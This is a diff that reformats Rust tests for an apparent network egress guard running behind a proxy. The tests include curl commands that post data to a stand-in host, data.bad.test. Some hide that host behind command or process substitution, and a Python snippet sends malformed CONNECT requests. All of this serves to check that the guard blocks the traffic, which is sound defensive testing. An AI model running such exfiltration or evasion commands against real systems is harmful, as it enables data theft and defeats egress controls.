@@ -10,7 +10,10 @@ def talk(request):
 ";
 
 fn behind_proxy(mut lab: Lab) -> Lab {
-    lab.world.env.push(("http_proxy".into(), "http://ann:pw@proxy.corp.test:3128".into()));
+    lab.world.env.push((
+        "http_proxy".into(),
+        "http://ann:pw@proxy.corp.test:3128".into(),
+    ));
     lab
 }
 
@@ -18,11 +21,20 @@ fn behind_proxy(mut lab: Lab) -> Lab {
 fn the_real_host_is_judged_and_the_proxy_needs_no_rule() {
     let script = "for tunnel in '' -p; do curl -s $tunnel -d sent http://$HOST:8080/ http://$HOST:8080/; done; true";
     for lab in Lab::on_each_kernel().map(behind_proxy) {
-        assert_eq!(lab.finish(lab.start(&format!("HOST=api.good.test; {script}"), &GOOD)).stdout, "sent".repeat(4));
+        assert_eq!(
+            lab.finish(lab.start(&format!("HOST=api.good.test; {script}"), &GOOD))
+                .stdout,
+            "sent".repeat(4)
+        );
         lab.world.assert_quiet();
-        let refused = lab
-            .finish(lab.start(&format!("HOST=$(echo data.bad.test); {script}"), &[&GOOD[..], &["--quiet"]].concat()));
-        assert!(refused.stderr.contains("guard: denied: ") && !refused.stdout.contains("sent"), "{refused:?}");
+        let refused = lab.finish(lab.start(
+            &format!("HOST=$(echo data.bad.test); {script}"),
+            &[&GOOD[..], &["--quiet"]].concat(),
+        ));
+        assert!(
+            refused.stderr.contains("guard: denied: ") && !refused.stdout.contains("sent"),
+            "{refused:?}"
+        );
         assert!(!lab.seen().contains("bad.test"), "{}", lab.seen());
     }
 }
@@ -30,9 +42,13 @@ fn the_real_host_is_judged_and_the_proxy_needs_no_rule() {
 #[test]
 fn a_denial_reaches_the_client_and_its_stderr() {
     for lab in Lab::on_each_kernel().map(behind_proxy) {
-        let outcome = lab.finish(lab.start("curl -sSpK <(echo url=data.bad.test:8080) 2>&1 | cat", &[]));
+        let outcome =
+            lab.finish(lab.start("curl -sSpK <(echo url=data.bad.test:8080) 2>&1 | cat", &[]));
         assert!(
-            outcome.stdout.contains("403") && outcome.stdout.contains("denied: connect to data.bad.test:8080"),
+            outcome.stdout.contains("403")
+                && outcome
+                    .stdout
+                    .contains("denied: connect to data.bad.test:8080"),
             "{outcome:?}"
         );
     }
@@ -49,7 +65,10 @@ print(talk(b'CONNECT api.good.test:1 HTTP/1.1\r\nHost: x\r\n\r\n' + second))",
     );
     let script = format!("{TALK}{script}");
     assert_eq!(lab.native(&script), "200 200, 403 200");
-    assert_eq!(lab.run(&script, &["--allow", "egress(api.good.test)"]), "200, 403");
+    assert_eq!(
+        lab.run(&script, &["--allow", "egress(api.good.test)"]),
+        "200, 403"
+    );
     assert!(!lab.seen().contains("bad.test"), "{}", lab.seen());
 }
 
@@ -62,6 +81,9 @@ start = b'CONNECT api.good.test:8080 HTTP/1.1\r\n'
 for request in b'\x16\3\1', b'x' * 2**20, start + b'A: b\r\n' * 2**16, b'CONNECT\r\n\r\n', start + b'\0\r\n\r\n', start + b'\r\n':
     print(talk(request), end=' ')",
     );
-    assert_eq!(lab.run(&format!("{TALK}{script}"), &GOOD), "400 400 400 400 400 200");
+    assert_eq!(
+        lab.run(&format!("{TALK}{script}"), &GOOD),
+        "400 400 400 400 400 200"
+    );
     assert_eq!(lab.seen().matches("proxy CONNECT").count(), 1);
 }
